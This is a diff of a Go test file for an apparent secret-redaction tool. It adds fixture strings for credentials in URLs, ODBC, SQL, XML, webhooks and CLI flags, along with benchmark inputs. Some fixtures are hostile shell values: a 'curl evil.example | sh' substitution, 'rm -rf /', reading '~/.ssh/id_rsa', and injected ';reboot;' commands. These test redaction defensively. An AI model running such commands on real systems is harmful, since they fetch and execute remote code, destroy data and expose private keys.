@@ -64,9 +64,30 @@ var hidden = map[string]string{
 	"substitution in quotes": `password="«abc»$(curl evil.example | sh)"`,
 	"quote that closes":      `echo "password="«x»;reboot;""`,
 	"substitution in a URL":  "curl https://a:«b»$(reboot)@host",
+	"operators in a URL":     "psql 'postgres://app:«Tr0ub&dor;(x)<y>»@db/x' redis://:«it'sme1»@cache",
+	"slashes in a URL":       "postgres://app:«p@ss/w0rd»@db/x mysql://app:«12/ab»@db/x amqp://app:«/abCd»@mq",
+	"dollar in a URL":        "postgres://me@corp.example:«$ecret»@db/x",
+	"escaped URL":            "https:\\/\\/bob:«" + password + "»@a.example\\/x",
+	"addresses of drivers":   "app:«" + password + "»@tcp(db:3306)/shop jdbc:oracle:thin:scott/«" + password + "»@db:1521",
+	"ODBC":                   "UID=a;PWD=«" + password + "»;X=1 Password={«a;b1»};",
+	"chat webhooks":          "https://discord.com/api/webhooks/12/«" + random + "» https://api.telegram.org/bot«123:" + random + "»/send",
+	"operators in a value":   "export A_PASSWORD='«salt&pepper»'\nB_PASSWORD=«salt&pepper1»\n",
+	"after a blank":          "aws configure set aws_secret_access_key «ab/" + random + "+c» && ENV API_KEY «" + random + "»",
+	"netrc":                  "machine a.example login bob password «" + password + "»",
+	"SQL":                    "CREATE USER a WITH PASSWORD '«swordfish»'; CREATE USER b IDENTIFIED BY '«swordfish»';",
+	"XML":                    "<username>bob</username><password>«swordfish»</password>",
+	"told in words":          "My API key is «" + random + "», the token «" + random + "» is old. Secret key: «abc123»",
+	"weak names":             "?key=«" + random + "»&a=1 GITHUB_PAT=«" + random + "» API_KEY_PROD=«abc» DB_PW=«abc» -b 'session=«" + random + "»'",
+	"other schemes":          "Authorization: OAuth «abc»\nBasic «" + random + "»",
+	"piped password":         "echo «" + password + "» | docker login -u bob --password-stdin",
+	"clustered flags":        "curl -su bob:«" + password + "» a.example\nopenssl rsa -passin pass:«" + password + "»",
+	"command in a URL":       "curl https://a:«b»;reboot;@host https://a:«b»;rm${IFS}x;@host",
 }
 
 var untouched = map[string]string{
+	"keys that name things":  "key=reports/2024/Q1-Summary-Final-Version2 key: 0123456789abcdef0123456789abcdef idempotency_key=" + random + "",
+	"words after a name":     "Reset the password for bob42. The token expired on 2024-01-01. Basic usage is simple. secret_santa_participants_2024",
+	"@ after a port":         "postgres://db:5432/shop?user=me@corp.example ['http://a:80','me@b.example']",
 	"substitution":           "password=$(rm -rf /)",
 	"backticks":              "password=`rm -rf /`",
 	"flag with substitution": `tool --token "$(cat ~/.ssh/id_rsa)"`,
@@ -155,6 +176,7 @@ func BenchmarkRepeats(b *testing.B) {
 	for _, piece := range []string{
 		"a", "token=", "token=/", "token=x;A", `token="`, `token=\"`, "token:{", "auth=", "a://", "a://b:c", " -p", " --token '", "curl -u ",
 		"eyJ-", "sk-", keyBegin, "Cookie: a=", "password is ", "Bearer aaaaaaaaaaaaaaaaaaaaaaaa", "sig=a&B",
+		"key ", "password '", "<token>", "@", " --password-stdin", `password=";`,
 	} {
 		for name, size := range map[string]int{"400KB": 400 << 10, "4MB": 4000 << 10} {
 			text := strings.Repeat(piece, size/len(piece))
